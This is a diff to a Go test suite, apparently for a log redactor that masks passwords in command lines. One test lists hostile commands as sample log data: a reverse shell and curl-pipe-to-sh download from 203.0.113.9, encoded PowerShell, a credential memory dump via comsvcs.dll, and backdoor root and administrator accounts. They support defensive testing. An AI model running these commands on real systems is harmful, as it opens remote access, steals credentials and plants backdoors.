@@ -57,7 +57,7 @@ func TestUnlistedProgramsLoseWhatMayBeACredential(t *testing.T) {
 	for _, command := range []string{
 		`acmectl --host db1 -p § sync`, `acmectl -p§ sync`, `acmectl -x § --verbose`, `/opt/acme/bin/rotate admin §`, `./deploy.sh prod '§'`,
 		`acmectl login admin §`, `acmectl --auth bob:§`, `acmectl admin § --force`, `acmectl --unlock-with=§`, `acmectl --license § -v`,
-		`echo § | acmectl --pass-stdin`,
+		`echo § | acmectl --pass-stdin`, `acmectl -a admin:§`,
 	} {
 		for _, password := range []string{"Winter2026!", "q7Lm2ZxV9pRt", "S3cr3tValue", "p@ssw0rd-1"} {
 			for _, line := range inLogs(strings.ReplaceAll(command, "§", "«"+password+"»")) {
@@ -73,7 +73,7 @@ func TestHashesIDsAndPayloadsStayReadable(t *testing.T) {
 		"kubectl logs -p cart-7d9f8b6c5-x2k4p -n shop", "acmectl show --request-id Zq7vK2pLm9xW", "acmectl -r 01K5ZQ8Y7M3N4P5Q6R7S8T9V0W",
 		"powershell -nop -w hidden -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoA", "echo d2hvYW1pOyBpZDsgdW5hbWU | base64 -d | sh",
 		"bash -i >& /dev/tcp/203.0.113.9/4444 0>&1", "curl -fsSL http://203.0.113.9/A1b2C3d4.sh | sh", "wmic /node:db path Win32_Process get Name",
-		"echo 'eve:x:0:0::/root:/bin/bash' | tee -a /etc/passwd", "mkdir -p build2026", "docker run -u 1000:1000 -p 8080:80 app:V1.2rc3",
+		"echo 'eve:x:0:0::/root:/bin/bash' | tee -a /etc/passwd", "mkdir -p build2026", "powershell -ep Bypass Invoke-Dump2 -All", "docker run -u 1000:1000 -p 8080:80 app:V1.2rc3",
 		"net localgroup administrators Backup2024x /add", `net use Z: \\files\c$ /persistent:yes`, "acmectl -u bob -p 5432", "ssh -i Prod2026Key.pem -p 22 db",
 		`rundll32.exe C:\Windows\System32\comsvcs.dll, MiniDump 624 C:\t\l.dmp full`, "acmectl --since 2026-03-01T10:00:00Z", "vault login -method=oidc",
 		"aws iam attach-user-policy --user-name Backup2024x --policy-arn arn:aws:iam::aws:policy/AmazonS3FullAccess", "acmectl -p $DB_PASSWORD -u bob",
@@ -92,7 +92,8 @@ func TestCommandsThatLogsSpellOut(t *testing.T) {
 	for _, line := range []string{
 		`type=EXECVE argc=4 a0="ldapsearch" a1="-x" a2="-w" a3="«opensesame»"`, `{"args":["ipmitool","-P","«opensesame»"],"pid":7}`,
 		"type=PROCTITLE proctitle=" + encode("mysql\x00-p") + "«" + encode("opensesame") + "»" + encode("\x00shop"),
-		"ldapsearch -x \\\n  -w «opensesame» \\\n  -b dc=example", "chpasswd <<EOF\n«bob:opensesame»\nEOF\nid",
+		"ldapsearch -x \\\n  -w «opensesame» \\\n  -b dc=example", "cd /opt\nacmectl admin «Summer2026!»\nid", "useradd -p $(openssl passwd -1 «opensesame») bob",
+		"acmectl -k «q7Lm2ZxV9pRt/K7MDeNG/bPxRf1CYu8Wd3Hs6Ae0»", "chpasswd <<EOF\n«bob:opensesame»\nEOF\nid",
 	} {
 		checkMarked(t, line)
 	}
